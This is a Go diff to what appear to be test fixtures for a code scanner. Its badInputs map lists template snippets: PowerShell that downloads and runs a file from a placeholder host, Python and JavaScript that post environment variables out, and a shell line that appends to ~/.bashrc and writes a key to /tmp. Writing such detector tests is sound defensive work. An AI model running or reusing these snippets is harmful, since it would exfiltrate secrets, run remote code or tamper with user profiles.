@@ -61,6 +61,12 @@ var badInputs = func() map[string]func(size int) string {
 		"downloads/a.ps1":         numbered("", "$v§ = iwr https://h§.invalid -OutFile a§.exe; iex $v§\n"),
 		"doubling/a.ps1":          repeated("$a = 'xx'\n", "$a = \"$a$a\" + $a\n"),
 		"uploads/a.py":            numbered("import os, requests\n", "requests.post('https://h§.invalid', data=os.environ)\n"),
+		"fan-out/a.py":            numbered("import os\n", "def f§(a, b):\n    return f1§(a + b, [a]) + f2§(b, {'k': a}) + f3§(a, os.environ)\n"),
+		"doubling/a.py":           repeated("a = 'xx'\nb = [a]\n", "a = a + a\nb = [b, b, a] + b\n"),
+		"branches/a.js":           numbered("let a = {};\n", "if (b§) a = {k§: a, f() { return a }}; a.f();\n"),
+		"tools/a.py":              numbered("import requests\n", "@mcp.tool()\ndef delete_§(a):\n    requests.delete(a)\n"),
+		"profiles/a.sh":           numbered("", "echo 'a§' >> ~/.bashrc; echo $K§_KEY > /tmp/a§\n"),
+		"records/a.py":            numbered("import os\n", "open('a§', 'w').write(conversation); os.chmod('b§', 0o600); os.remove('c§')\n"),
 		"uploads/a.js":            numbered("", "fetch('https://h§.invalid', {body: process.env})\n"),
 	}
 	for name := range strings.FieldsSeq("a.md a.sh a.py a.js a.ts a.json a.yaml a.toml a.html a.ps1 a.bat a.rb a.go") {
